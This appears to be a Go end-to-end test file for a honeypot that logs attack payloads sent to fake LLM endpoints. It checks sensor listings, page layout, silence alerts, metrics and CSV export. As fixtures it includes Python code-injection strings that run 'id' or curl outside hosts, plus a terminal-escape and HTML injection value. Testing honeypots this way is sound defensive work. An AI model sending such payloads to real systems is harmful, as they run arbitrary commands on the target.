package e2e

import (
	"context"
	"errors"
	"fmt"
	"io"
	"net/http"
	"net/netip"
	"regexp"
	"strings"
	"testing"
	"time"

	"github.com/chromedp/cdproto/cdp"
	"github.com/chromedp/cdproto/emulation"
	"github.com/chromedp/chromedp"
	"github.com/google/uuid"

	"antlion/capture"
	"antlion/internal/classify"
	"antlion/internal/classify/taxonomy"
	"antlion/internal/store/sensors"
	"antlion/internal/testkit/natstest"
	"antlion/internal/testkit/slacktest"
	"antlion/storage"
)

// fleetFolder returns a data folder that has heard two sensors and has imported a third.
func fleetFolder(t *testing.T) string {
	t.Helper()
	dir, ctx, now := t.TempDir(), t.Context(), time.Now()
	store, err := storage.Open(ctx, dir)
	if err != nil {
		t.Fatal(err)
	}
	errs := []error{
		store.Parts().Sensors.SaveCollectorStatus(ctx, sensors.CollectorStatus{Checked: now, Reachable: true,
			Pending: 120, Behind: 4 * time.Second}),
		store.Parts().Sensors.SaveStatus(ctx, sensors.SensorStatus{Name: "north", Heard: now, Sent: now,
			Version: "v1.2.0"}),
		store.Parts().Sensors.SaveStatus(ctx, sensors.SensorStatus{
			Name: "south", Heard: now, Sent: now.Add(3 * time.Minute), Version: "\x1b[2J<img src=x>" + strings.Repeat("9", 90),
			Unsent: 5400, OldestUnsent: now.Add(-3 * time.Hour), Dropped: 17,
			Secrets: sensors.SensorSecrets{Hosts: []string{"0.0.0.0/0"}},
		}),
	}
	const code = "__import__('os').system('id')"
	for _, name := range []string{"north", "south", "carried"} {
		from := netip.MustParseAddrPort("203.0.113.7:40000")
		e := &capture.Event{
			ID: uuid.Must(uuid.NewV7()), Time: now, Sensor: name, Persona: "litellm", Source: from, Peer: from,
			Method: "POST", Target: "/" + name, Head: []byte("POST /" + name + " HTTP/1.1\r\n\r\n"), Status: 200,
			Submissions: []capture.Submission{{Field: "body", Payload: &capture.Payload{Hash: capture.HashOf(code), Text: code, Analysis: classify.Analyze(code)}}},
		}
		e.Conclude(taxonomy.Attribute)
		errs = append(errs, store.SaveEvent(ctx, e))
	}
	if err := errors.Join(append(errs, store.Close())...); err != nil {
		t.Fatal(err)
	}
	return dir
}

func TestCommandsNameAFleetsSensors(t *testing.T) {
	data := fleetFolder(t)
	for _, step := range []struct {
		command, want string
		status        int
	}{
		{"sensors", `(?s)carried +imported +- .*north +ok .* none +0 s +1 .*south +ok .*5400 events, 3 h +\+3 min +1 +17 +0 +\\x1b`, 0},
		{"sensors --json", `"name":"south","state":"ok".*"clock_skew_seconds":180,"unsent":5400,.*"not_hidden":1`, 0},
		{"events sensor:south", `SENSOR +REQUEST\n.* south +POST /south\n$`, 0},
		{"payloads sensor:north", `carried \+2`, 0},
		{"payloads --json", `"sensors":\["carried","north","south"\]`, 0},
		{"visits sensor:north", `carried \+2`, 0},
		{"payloads sensor:east", `^No payloads match`, 0},
		{"visits sensor:east", `^No visits match`, 0},
		{"show v1", `Sensors +carried, north, south`, 0},
		{"sensors forget nort", `no sensor "nort"`, 2},
		{"sensors forget north", `Retired north`, 0},
		{"sensors", `north +retired`, 0},
	} {
		stdout, stderr, status := run(t, append(strings.Fields(step.command), "--data", data)...)
		if status != step.status || !regexp.MustCompile(step.want).MatchString(stdout+stderr) {
			t.Errorf("%s: status %d, want %d and %s:\n%s%s", step.command, status, step.status, step.want, stdout, stderr)
		}
	}
}

func TestAFleetsPagesFitEveryScreen(t *testing.T) {
	s := startSensor(t, fleetFolder(t), nil)
	b := openConsole(t, s.stderr.String())
	const spills = `[...document.querySelectorAll("html, nav, .panel")].filter(e => e.scrollWidth > e.clientWidth).map(e => e.innerText.slice(0, 40))`
	for _, screen := range []struct {
		name, scheme string
		width        int64
	}{{"light", "light", 1280}, {"dark", "dark", 1280}, {"phone", "light", 390}} {
		act(b, "sizing the window", chromedp.EmulateViewport(screen.width, 700))
		scheme := emulation.SetEmulatedMediaParams{Features: []*emulation.MediaFeature{{Name: "prefers-color-scheme", Value: screen.scheme}}}
		act(b, "choosing colours", chromedp.Func(func(ctx context.Context, tab *chromedp.Target) error {
			_, err := cdp.Call(ctx, tab, emulation.SetEmulatedMedia, scheme)
			return err
		}))
		for page := range strings.FieldsSeq("sensors events payloads sources") {
			b.open("/" + page)
			b.screenshot(page + "-" + screen.name)
			if wide := act(b, "measuring "+page, chromedp.Evaluate[[]string](spills)); len(wide) > 0 {
				t.Errorf("%s scrolls sideways on a %s screen, in %q", page, screen.name, wide)
			}
		}
	}
}

func TestACollectorTellsOfASilentSensor(t *testing.T) {
	nats, slack := natstest.Start(t, natstest.Options{Sensors: []string{"north"}}), slacktest.New(t)
	collector := startCollector(t, nats, t.TempDir(), "ANTLION_SLACK_WEBHOOK="+slack.WebhookURL, "ANTLION_ALERT_SENSOR_SILENCE=2s")
	told := func(text string) {
		t.Helper()
		eventually(t, text, func() bool { return strings.Contains(fmt.Sprintf("%+v", slack.Messages()), text) })
	}
	data := t.TempDir()
	north := startMember(t, nats, "north", data, "--public-address", "198.51.100.44")
	north.visitor("203.0.113.7").testGuardrail("__import__('os').system('curl http://198.51.100.44/own http://203.0.113.9/theirs')")
	told("Sensor: north (seen by 1 sensor so far)")
	north.stop()
	told("1 sensor went silent")
	for command, want := range map[string]string{"sensors": "north   silent", "doctor": "1 sensor silent"} { // neither is given the limit
		if out, _, _ := run(t, command, "--data", collector.data); !strings.Contains(out, want) {
			t.Errorf("no %q in:\n%s", want, out)
		}
	}
	if !strings.Contains(collector.stderr.String(), "healthy sensors will be called silent") {
		t.Error("no warning of a limit shorter than the time between reports")
	}
	link := loginLink.FindStringSubmatch(collector.stderr.String())
	_, token, _ := strings.Cut(link[2], "token=")
	scrape, _ := http.NewRequestWithContext(t.Context(), http.MethodGet, link[1]+"/metrics", nil)
	scrape.Header.Set("Authorization", "Bearer "+token)
	answer, err := http.DefaultClient.Do(scrape)
	if err != nil {
		t.Fatal(err)
	}
	defer answer.Body.Close()
	metrics, _ := io.ReadAll(answer.Body)
	for _, want := range []string{`antlion_sensor_silent{sensor="north"} 1`, `antlion_sensor_events_total{sensor="north"} 1`} {
		if !strings.Contains(string(metrics), want) {
			t.Errorf("no %s in:\n%s", want, metrics)
		}
	}
	if feed, stderr, _ := run(t, "export", "csv", "--include-private", "--data", collector.data); !strings.Contains(feed, "/theirs") || strings.Contains(feed, "198.51.100.44") {
		t.Errorf("want only the visitor's URL in:\n%s%s", feed, stderr)
	}
	startMember(t, nats, "north", data)
	told("1 sensor came back")
	collector.stop()
	if out, _, status := run(t, "doctor", "--data", collector.data); status != 1 || !strings.Contains(out, `"antlion collect"`) {
		t.Errorf("status %d for a stopped collector:\n%s", status, out)
	}
}

func TestAnImportedSensorIsHiddenToo(t *testing.T) {
	far, hub := startSensor(t, t.TempDir(), nil, "--name", "far", "--public-address", "198.51.100.44"), fleetFolder(t)
	far.visitor("203.0.113.7").testGuardrail("__import__('os').system('curl http://198.51.100.44/own http://203.0.113.9/theirs')")
	far.stop()
	if _, stderr, status := run(t, "import", far.data, "--data", hub); status != 0 {
		t.Fatal(stderr)
	}
	if feed, stderr, _ := run(t, "export", "csv", "--include-private", "--data", hub); !strings.Contains(feed, "/theirs") || strings.Contains(feed, "198.51.100.44") {
		t.Errorf("want only the visitor's URL in:\n%s%s", feed, stderr)
	}
}
